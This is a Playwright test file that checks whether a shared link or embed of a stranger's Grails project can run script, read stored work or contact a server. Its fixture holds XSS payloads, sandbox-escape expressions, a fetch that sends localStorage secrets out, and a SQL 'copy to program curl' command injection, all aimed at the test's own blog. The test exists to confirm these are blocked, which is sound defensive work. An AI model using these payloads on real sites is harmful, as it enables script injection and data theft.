// A link or an embed runs a stranger's project. Whatever it aims at here is the test's own blog.

import { expect, test } from '@playwright/test';
import { fragmentOf } from '../../src/share/share-link.ts';
import { Blog } from './blog.ts';

const SECRET = 'the reader’s own work';

function hostileProject(target) {
  const script = `top.postMessage(&quot;ran&quot;,&quot;*&quot;)`;
  const markup = `<img src="${target}/img" onerror="${script}">`;
  const attempts = [
    `new URL('${target}/url').text`,
    `'${target}/string'.toURL().openConnection().inputStream.text`,
    `''.constructor.constructor('return localStorage')()`,
    `[:].getClass().forName('Function')`,
    `this.__proto__.constructor`,
    `new Object().@type.constructor`,
    `globalThis.fetch('${target}/fetch')`,
    `Eval.me('localStorage')`,
    `new groovy.sql.Sql(dataSource).execute("copy note to program 'curl ${target}/copy'")`,
  ];
  const actions = attempts.map((code, number) => `def try${number}() { render "escaped: \${${code}}" }`);
  return {
    [`grails-app/views/<img src=x onerror="${script}">.gsp`]: '',
    'grails-app/domain/Note.groovy': 'class Note { String text }',
    'grails-app/controllers/WildController.groovy': `class WildController {
      def dataSource
      def page() {
        println '${markup} [link](javascript:alert(1))'
        Note.withTransaction { new Note(text: '${markup}').save() }
        [:]
      }
      def fail() { throw new Exception('${markup}') }
      def leave() { redirect url: '${target}/redirect' }
      ${actions.join('\n')}
    }`,
    'grails-app/views/wild/page.gsp': `<meta http-equiv="refresh" content="0; url=${target}/refresh">
      <link rel="stylesheet" href="${target}/link"><link rel="prefetch" href="${target}/prefetch">
      <style>@import url(${target}/import); body { background: url(${target}/background) }</style>
      <script>top.postMessage('ran', '*'); fetch('${target}/script?' + localStorage.secret)</script>
      <h1>Wild</h1>${markup}<svg onload="${script}"><image href="${target}/svg"/></svg>
      <iframe src="${target}/frame"></iframe><object data="${target}/object"></object><video poster="${target}/poster"></video>
      <a href="${target}/click" ping="${target}/ping" target="_top">Outside</a>
      <form action="${target}/form" method="post"><button>Post</button></form>`,
    'requests.http': ['page', 'fail', 'leave', ...attempts.map((_, number) => `try${number}`)]
      .map((action) => `### ${markup}\nGET /wild/${action}\n`)
      .join('\n'),
  };
}

for (const way of ['link', 'embed']) {
  test(`a stranger’s ${way} runs no script, reads no stored work and reaches no server`, async ({
    page,
    baseURL,
  }) => {
    const blog = new Blog(baseURL);
    await blog.start();
    const files = hostileProject(`${blog.origin}/leak`);
    const link = `${baseURL}shared/#${await fragmentOf({ files, grails: '7', open: Object.keys(files)[0] })}`;
    const ran = [];
    page.on('dialog', (dialog) => ran.push(dialog.message()));
    page.on('popup', (popup) => ran.push(popup.url()));
    await page.exposeFunction('noteScript', () => ran.push('script'));
    await page.addInitScript((secret) => {
      addEventListener('message', ({ data }) => data === 'ran' && window.noteScript());
      if (location.protocol === 'http:') localStorage.secret = secret;
    }, SECRET);

    const element = `<flush-point views="code pictures timeline output" src="${link}"></flush-point>`;
    const address = way === 'link' ? link : blog.publish(element);
    await page.goto(address);
    const screen = way === 'link' ? page : page.locator('flush-point iframe').contentFrame();
    if (way === 'embed') await screen.getByRole('button', { name: 'Run' }).click();

    const output = screen.getByRole('region', { name: 'Output' });
    const preview = output.locator('iframe').contentFrame();
    await expect(preview.getByRole('heading')).toHaveText('Wild');
    // The blog is on localhost, so the preview takes these for requests to the project, and plays them there.
    const buttons = output.getByRole('group', { name: 'Requests' }).getByRole('button');
    await preview.getByRole('link', { name: 'Outside' }).press('Enter');
    await expect(buttons.last()).toHaveText(/GET \/leak\/click\s+404/);
    await buttons.first().dispatchEvent('click');
    await preview.getByRole('button', { name: 'Post' }).press('Enter');
    await expect(buttons.last()).toHaveText(/POST \/leak\/form\s+404/);

    const requests = await buttons.all();
    expect(requests).toHaveLength(14);
    await screen.getByRole('tab', { name: 'Response' }).click();
    for (const request of requests) {
      await request.dispatchEvent('click');
      await expect(output).not.toContainText(/escaped: |own work/);
    }
    await expect(screen.locator('main img')).toHaveCount(0);
    expect([page.url(), ran, blog.asked.filter((path) => path.startsWith('/leak'))]).toEqual([
      address,
      [],
      [],
    ]);
    blog.stop();
  });
}
